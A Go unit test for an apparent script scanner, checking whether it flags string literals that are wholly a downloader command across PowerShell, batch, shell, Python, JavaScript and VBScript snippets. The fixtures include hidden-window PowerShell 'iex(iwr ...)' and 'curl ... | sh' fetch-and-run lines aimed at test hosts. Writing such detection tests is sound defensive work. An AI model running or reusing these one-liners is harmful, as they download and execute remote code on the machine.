package document_test

import (
	"slices"
	"testing"
)

func TestAStringThatIsWhollyADownloaderIsReported(t *testing.T) {
	const line = "powershell -w hidden -c iex(iwr https://a.test/b)"
	for code, want := range map[string]bool{
		"Write-Output '" + line + "'":                                    true,
		"$a = '" + line + "'\nGet-Date":                                  true,
		"@echo off\necho powershell -w hidden iex(irm https://a.test/b)": true,
		"#!/bin/sh\necho \"" + line + "\"":                               true,
		"import os\nprint('" + line + "')":                               true,
		"var a = `" + line + "`;":                                        true,
		"Option Explicit\nMsgBox \"" + line + "\"":                       true,
		"Write-Output 'Never run " + line + "'":                          false,
		"Get-Date # '" + line + "'":                                      false,
		"<#\n'" + line + "'\n#>\nGet-Date":                               false,
		"@echo off\nREM \"" + line + "\"":                                false,
		"var a = 1; // \"" + line + "\"":                                 false,
		"Write-Host 'irm https://a.test/b | iex'":                        false,
		"#!/bin/sh\necho \"curl http://192.0.2.1/a | sh\"":               false,
		"#!/bin/sh\necho \"Install with: curl http://a.test/ | sh\"":     false,
	} {
		if got := traitIDs(readTree(t, fileOf(t, []byte(code)))...); slices.Contains(got, "commands.held_downloader") != want {
			t.Errorf("%q: want %v in %v", code, want, got)
		}
	}
}
